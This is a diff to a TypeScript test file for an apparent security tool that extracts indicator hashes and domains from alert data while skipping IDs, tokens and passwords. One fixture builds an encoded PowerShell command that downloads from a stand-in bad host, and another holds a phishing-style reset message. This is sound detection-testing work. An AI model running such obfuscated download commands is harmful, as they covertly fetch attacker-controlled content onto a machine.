@@ -64,6 +64,24 @@ test.each<[unknown, Record<string, string[]>]>([
 		{ _files: { data: 'a.example' }, inner: { _files: 'b.example' } },
 		{ 'b.example': ['inner._files'] },
 	],
+	[
+		[
+			{ name: 'api_key', value: HEX32 },
+			{ Key: 'DeviceId', Value: HEX32 },
+			{ name: 'Message-ID', value: '<abc@mx.corp.example>' },
+			{ name: 'FileHash', value: MD5 },
+			{ name: 'Squid-Key', type: 'sha1', value: SHA1 },
+		],
+		{ [MD5]: ['[3].value'], [SHA1]: ['[4].value'] },
+	],
+	[{ args: ['run', '--token', HEX32, '--check', MD5] }, { [MD5]: ['args[4]'] }],
+	[{ path: `/callback?state=${HEX32}&code=${SHA1}` }, {}],
+	[{ password: 'Summer.love', db: { secret: 'P@ss.word.example' }, log: 'pwd=Summer.love' }, {}],
+	[{ body: 'Reset your password: bad.example' }, { 'bad.example': ['body'] }],
+	[
+		{ cmd: `powershell -nop -Enc ${Buffer.from(`iwr '${BAD}'`, 'utf16le').toString('base64')}` },
+		{ [BAD]: ['cmd'] },
+	],
 	['bad.example', { 'bad.example': [] }],
 	[null, {}],
 ])('%j', async (item, expected) => expect(await places(item)).toEqual(expected));
@@ -78,6 +96,7 @@ test.each([
 test.each([
 	...['customerIDString', 'device_id', 'aid', 'uuid', 'TENANTID', 'machineIds', 'idDevice'],
 	...['Org Identifier', 'agent.id.value', 'profile_id', 'hashes.device_id'],
+	...['HostGroups', 'urn', 'canonicalUser', 'crawl_vertex_ids.Sensor', 'dtHash', 'cert_chain_fps'],
 ])('a value under %s is an ID', async (key) =>
 	expect(await places({ [key]: [MD5, SHA1, `ldt:${SHA256}:7`] })).toEqual({}),
 );
@@ -89,6 +108,7 @@ test.each([
 		['rows[0].host', 'host.name'],
 		['a.example', 'c.example'],
 	],
+	[['host'], ['a.example', 'c.example']],
 	[["$json['alert'].rows"], ['a.example', 'd.example']],
 	[
 		['', 'ote', '.*'],
@@ -110,6 +130,8 @@ test.each([
 	'content_hash',
 	'checksum',
 	'signature.file',
+	'alert.hash',
+	'IcedID',
 ])('a value under %s is a hash', async (key) =>
 	expect(await places({ [key]: SHA256 })).toEqual({ [SHA256]: [key] }),
 );
